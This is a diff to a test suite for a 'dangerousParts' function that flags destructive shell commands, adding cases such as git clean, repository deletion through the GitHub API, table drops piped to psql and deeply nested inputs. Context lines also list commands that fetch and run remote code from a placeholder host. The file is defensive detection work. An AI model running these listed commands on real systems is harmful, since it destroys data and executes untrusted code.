@@ -60,6 +60,15 @@ const WHOLE = [
 	"bash <(curl example.invalid)",
 	'sh -c "$(curl example.invalid)"',
 	"echo 'rm -rf x' | sh",
+	"$SUDO rm a",
+	"mise exec -- rm a",
+	"dotenv -- prisma migrate reset",
+	"git submodule foreach git clean -fd",
+	"git apply -R a.patch",
+	"npm run lint -- --fix",
+	"npm run clean",
+	"gh api -X DELETE repos/a/b",
+	"echo 'drop table a' | psql",
 ];
 
 test.each(WHOLE)("%s", (command) => expect(dangerousParts(command)).toEqual([command]));
@@ -72,6 +81,9 @@ test.each([
 	["bash <<'EOF'\nls\nrm a\nEOF", ["rm a"]],
 	["cat > f <<EOF\n$(rm a)\nEOF\ngit push", ["rm a", "git push"]],
 	["echo `echo \\`rm a\\``", ["rm a"]],
+	["git submodule foreach 'git reset --hard'", ["git reset --hard"]],
+	["flock lock -c 'rm a'", ["rm a"]],
+	["psql <<EOF\nDROP TABLE a;\nEOF", ["psql <<EOF DROP TABLE a;\n"]],
 	["trap 'rm -f lock' EXIT", ["rm -f lock"]],
 	["rm a; echo 'unclosed", ["rm a"]],
 ])("%j", (command, parts) => expect(dangerousParts(command)).toEqual(parts));
@@ -103,7 +115,7 @@ test.each([
 	"",
 ])("nothing in %j", (command) => expect(dangerousParts(command)).toEqual([]));
 
-test("a dangerous part is found however it is nested", () => {
+test("a dangerous part is found however it is nested", async () => {
 	const quote = (text: string) => `'${text.replaceAll("'", "'\\''")}'`;
 	const wrappers = fc.constantFrom<(inner: string) => string>(
 		(inner) => `ls && ${inner}`,
@@ -121,7 +133,7 @@ test("a dangerous part is found however it is nested", () => {
 		(inner) => `eval ${quote(inner)}`,
 		(inner) => `find . -exec sh -c ${quote(inner)} \\;`,
 	);
-	fc.assert(
+	await fc.assert(
 		fc.property(fc.constantFrom(...WHOLE), fc.array(wrappers, { maxLength: 4 }), (part, layers) => {
 			const parts = dangerousParts(layers.reduce((inner, wrap) => wrap(inner), part));
 			expect(parts.join("\n").replace(/['\\]/g, "")).toContain(part.replace(/['\\]/g, ""));
@@ -130,9 +142,9 @@ test("a dangerous part is found however it is nested", () => {
 	);
 });
 
-test("any text can be analysed", () => {
+test("any text can be analysed", async () => {
 	const syntax = fc.constantFrom(..."$(){}[]<>|&;`'\"\\#\n =", "rm", "<<", "if", "do", "sh -c", "eval");
-	fc.assert(
+	await fc.assert(
 		fc.property(fc.array(syntax, { maxLength: 40 }), (pieces) => {
 			expect(dangerousParts(pieces.join(""))).toBeInstanceOf(Array);
 		}),
@@ -145,6 +157,9 @@ test.each([
 	["deeply evaluated", `${"eval ".repeat(5000)}rm x`],
 	["deeply wrapped", `${"env ".repeat(5000)}rm x`],
 	["deeply substituted", `${"echo $(".repeat(5000)}rm x${")".repeat(5000)}`],
+	["often substituted", "$(".repeat(60_000)],
+	["deeply defined", `${"f() ".repeat(30_000)}{ rm x; }`],
+	["often relayed", `${"ssh a ".repeat(11)}rm x; ${"ssh a ".repeat(11)}ls`],
 	["deeply grouped", `${"{ ".repeat(5000)}rm x${"; }".repeat(5000)}`],
 ])("a command too %s to check does not pass as safe", (_kind, command) => {
 	expect(dangerousParts(command)).not.toEqual([]);
